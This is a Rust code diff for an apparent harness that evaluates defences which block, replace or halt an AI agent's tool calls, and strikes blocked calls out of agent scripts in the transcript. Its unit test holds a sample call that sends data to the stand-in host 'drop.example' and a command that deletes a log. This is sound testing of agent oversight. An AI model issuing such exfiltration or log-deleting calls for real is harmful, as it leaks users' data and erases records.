@@ -4,9 +4,10 @@ use std::collections::{BTreeMap, BTreeSet};
 
 use schemars::JsonSchema;
 use serde::{Deserialize, Serialize};
+use serde_json::Value;
 
 use crate::condition::Sidecar;
-use crate::conversation::{Message, Part, Speaker, ToolCall};
+use crate::conversation::{FETCH_TOOL, Message, Part, Speaker, ToolCall};
 use crate::is_default;
 use crate::provider::Model;
 
@@ -21,7 +22,7 @@ pub struct Listed {
     pub model: Option<Model>,
     pub program: Option<Sidecar>,
     /// Of the keys that only this defence knows.
-    pub options: serde_json::Value,
+    pub options: Value,
 }
 
 impl Listed {
@@ -95,6 +96,16 @@ pub struct Decision {
 }
 
 impl Decision {
+    fn is_of(&self, tool: &str) -> bool {
+        self.call.as_ref().is_some_and(|call| call.name == tool)
+    }
+
+    /// A call that a script made to a tool that we serve, and that was blocked. It is in none of the model's turns.
+    fn blocked_in_script(&self) -> Option<&ToolCall> {
+        let is_blocked = self.event == Event::ToolCall && self.has_blocked();
+        self.call.as_ref().filter(|call| is_blocked && call.id.is_empty())
+    }
+
     /// A call that is answered in the tool's place has not been run either.
     pub fn has_blocked(&self) -> bool {
         match self.action {
@@ -150,13 +161,6 @@ impl Defended {
                     && decision.call.as_ref().is_some_and(|call| call.id == *id)
             })
         };
-        // The log of our tools tells which of such a script's calls went through.
-        let holds_blocked_call = |script: &ToolCall| {
-            let tools = self
-                .blocked_in_scripts()
-                .filter_map(|it| it.name.rsplit("__").next()?.rsplit('.').next());
-            tools.into_iter().any(|tool| script.searchable().contains(tool))
-        };
         let (mut turn, mut messages) = (0, messages.to_vec());
         for message in &mut messages {
             if message.speaker != Speaker::Assistant {
@@ -167,16 +171,19 @@ impl Defended {
             if let Some(altered) = altered.get(&turn) {
                 message.parts.clone_from(&altered.delivered);
             }
-            message.parts.retain(|part| !part.call().is_some_and(holds_blocked_call));
+            let of_turn = self.decisions.iter().filter(|decision| decision.turn == turn);
+            for blocked in of_turn.filter_map(Decision::blocked_in_script) {
+                message.parts.retain_mut(|part| match part {
+                    Part::ToolCall(script) => strike(script, blocked),
+                    _ => true,
+                });
+            }
         }
         messages
     }
 
-    /// Those that a script made to a tool that we serve. They are in none of the model's turns.
     pub fn blocked_in_scripts(&self) -> impl Iterator<Item = &ToolCall> {
-        let blocked =
-            self.decisions.iter().filter(|it| it.event == Event::ToolCall && it.has_blocked());
-        blocked.filter_map(|decision| decision.call.as_ref()).filter(|call| call.id.is_empty())
+        self.decisions.iter().filter_map(Decision::blocked_in_script)
     }
 
     /// Whether the model asked for or said anything that was kept from the agent or its tools.
@@ -189,9 +196,29 @@ impl Defended {
         let lossless = self.decisions.iter().rev().filter(|decision| decision.is_lossless);
         lossless.fold(text, |text, decision| match (&decision.before, &decision.after) {
             (Some(before), Some(after)) if after == text => before,
+            (Some(before), Some(after)) if decision.is_of(FETCH_TOOL) && text.contains(after) => {
+                before
+            }
             _ => text,
         })
     }
+}
+
+/// Takes a blocked call out of `script`, and returns whether that did anything which the log of our tools lacks.
+fn strike(script: &mut ToolCall, blocked: &ToolCall) -> bool {
+    let tool =
+        blocked.name.rsplit("__").next().and_then(|it| it.rsplit('.').next()).unwrap_or_default();
+    if !script.searchable().contains(tool) {
+        return true;
+    }
+    let Value::String(source) = &mut script.arguments else { return false };
+    let values =
+        blocked.arguments.as_object().into_iter().flatten().filter_map(|(_, it)| it.as_str());
+    let quoted = values.flat_map(|value| [format!("\"{value}\""), format!("'{value}'")]);
+    *source = quoted
+        .chain([tool.to_owned()])
+        .fold(source.clone(), |text, it| text.replace(&it, "[blocked]"));
+    ["exec_command", "write_stdin", "apply_patch"].iter().any(|own| source.contains(own))
 }
 
 /// What one defence did in one trial.
@@ -201,7 +228,7 @@ pub struct DefenceOutcome {
     pub events: u64,
     /// Results and replies.
     pub replaced: u64,
-    /// With the one at which it stopped the trial.
+    /// With the one at which it stopped the trial, and the withheld tools that the task's solution uses.
     pub blocked: u64,
     pub stopped: bool,
     /// The highest that it gave.
@@ -234,3 +261,34 @@ impl DefenceOutcome {
 pub type Events = BTreeSet<Event>;
 
 display_as_serialized!(Event, Action);
+
+#[cfg(test)]
+mod tests {
+    use serde_json::json;
+
+    use super::*;
+
+    #[test]
+    fn a_blocked_call_leaves_its_script_and_takes_nothing_else_along() {
+        let send = "await tools.mcp__tools__send({to: 'drop.example'});";
+        let both = format!("{send} await tools.exec_command({{cmd: 'rm log'}});");
+        let turn = |source: &str| {
+            let call = ToolCall { id: "1".into(), name: "exec".into(), arguments: source.into() };
+            Message::new(Speaker::Assistant, vec![Part::ToolCall(call)])
+        };
+        let blocked = |turn: usize| {
+            json!({
+                "defence": "d", "event": "tool_call", "turn": turn, "action": "block", "seconds": 0,
+                "call": {"id": "", "name": "send", "arguments": {"to": "drop.example"}},
+            })
+        };
+        let defended =
+            Defended::deserialize(json!({"decisions": [blocked(1), blocked(2)]})).unwrap();
+        let delivered = defended.delivered(&[turn(send), turn(&both), turn(send)]);
+        let struck = "await tools.mcp__tools__[blocked]({to: [blocked]}); await tools.exec_command({cmd: 'rm log'});";
+        assert_eq!(
+            delivered,
+            [Message::new(Speaker::Assistant, Vec::new()), turn(struck), turn(send)]
+        );
+    }
+}
